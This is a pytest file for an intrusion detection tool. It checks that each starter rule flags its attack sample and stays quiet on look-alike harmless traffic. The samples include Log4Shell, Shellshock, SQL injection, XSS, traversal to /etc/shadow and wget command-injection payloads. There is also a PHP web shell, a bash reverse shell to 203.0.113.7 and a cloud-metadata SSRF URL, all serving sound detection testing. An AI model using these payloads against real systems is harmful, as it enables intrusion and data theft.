"""Each starter rule fires on its attack, and none on traffic that only resembles one."""
import re

import demo_capture
import pytest
from cli import ROOT, fyke
from packets import (CLIENT, FIN, PSH, SERVER, SYN, URG, client_hello, connection, dns_query, pcap,
                     request, response, tcp, udp)


def web(uri, *headers, body=b"", answer=b"ok"):
    return connection(request(uri, *headers, body=body), response(answer))


def knocks(count):
    return [tcp((CLIENT, 40000 + n), (SERVER, 22), SYN) for n in range(count)]


def tls(name):
    return connection(client_hello(name), port=443)


ATTACKS = {
    1000000: web("/fyke-alert-test"),
    1000001: web("/fyke-block-test"),
    1000100: web("/", "X-Api-Version: ${JNDI:ldap://a.example/}"),
    1000101: web("/?q=%24%7Bjndi:dns://a.example%7D"),
    1000102: web("/cgi-bin/status", "Referer: () { :; }; /bin/id"),
    1000103: web("/", body=b"class.module.classLoader.resources.context=x"),
    1000104: web("/?id=1+UNION+ALL+SELECT+1"),
    1000105: web("/?id=(select%20name%20from%20INFORMATION_SCHEMA.tables)"),
    1000106: web("/?q=%3CScript%3Ealert(1)"),
    1000107: web("/?file=../../etc/shadow"),
    1000108: web("/ping?host=x;wget%20http://a.example/x"),
    1000109: web("/?page=php://input"),
    1000110: web("/fetch?url=http://169.254.169.254/"),
    1000111: web("/", body=b'<!DOCTYPE a [<!ENTITY x SYSTEM "file:///secret">]>'),
    1000112: web("/upload", body=b"<?php system($_GET['c']); ?>"),
    1000113: web("/app/.git/config"),
    1000114: web("/.env"),
    1000115: web("/", "User-Agent: sqlmap/1.7"),
    1000116: web("/", answer=b"root:x:0:0:root:/root:/bin/sh\n"),
    1000200: [tcp((CLIENT, 40000), (SERVER, 80), FIN | PSH | URG)],
    1000201: [tcp((CLIENT, 40000), (SERVER, 80), 0)],
    1000202: knocks(11),
    1000203: connection(b"id\n", b"uid=0(root) gid=0(root)\n", port=4444),
    1000204: connection(b"bash -i >& /dev/tcp/203.0.113.7/4444 0>&1\n", port=23),
    1000205: connection(b"*4\r\n$6\r\nCONFIG\r\n$3\r\nSET\r\n$3\r\ndir\r\n$1\r\n/\r\n", port=6379),
    1000206: connection(b'{"id": 1, "method": "mining.subscribe"}\n', port=3333),
    1000207: connection(b"-----BEGIN EC " + b"PRIVATE KEY-----\n", port=7),
    1000208: connection(b"", b"220 ok\r\n", b"USER a\r\n", b"331 ok\r\n", b"PASS b\r\n", port=21),
    1000209: web("/", "Authorization: Basic YTpi"),
    1000210: [dns_query("abc.onion")],
    1000211: [udp(b"\x30\x0e\2\1\1\4\7private\xa3\0", port=161)],
    1000300: [dns_query("x1.OASTify.com")],
    1000301: tls("a-b.trycloudflare.com"),
    1000302: web("/x", answer=b"\x7fELF\2\1\1"),
}

HARMLESS = [
    web("/news/union-selects-a-leader"),
    web("/docs/.environment"),
    web("/etc/passwords-explained"),
    web("/?next=http://a.example/&tool=curl"),
    web("/", "Authorization: Bearer Basic"),
    web("/upload", body=b"<?php echo 'system'; ?>"),
    web("/elf.html", answer=b"A program starts with \x7fELF."),
    knocks(10),
    connection(b"CONFIG GET dir\r\n", port=6379),
    [dns_query("onion.example")],
    [dns_query("toastify.com"), dns_query("oastify.com.example")],
    tls("trycloudflare.com.example"),
]


def sids(frames):
    return fyke("replay", "-R", ROOT / "rules", "-A", "json", "-", input=pcap(frames)).sids


@pytest.mark.parametrize("sid", ATTACKS)
def test_fires_alone(sid):
    assert sids(ATTACKS[sid]) == [sid]


@pytest.mark.parametrize("frames", HARMLESS)
def test_stays_silent(frames):
    assert sids(frames) == []


def test_every_rule_has_an_attack():
    text = "".join(path.read_text() for path in (ROOT / "rules").glob("*.rules"))
    assert sorted(map(int, re.findall(r"sid:(\d+);", text))) == list(ATTACKS)


def test_the_demonstration():
    assert sids(demo_capture.frames()) == [1000200, 1000104, 1000100, 1000107, 1000116, 1000203,
                                           1000300, 1000301, 1000001, 1000302]
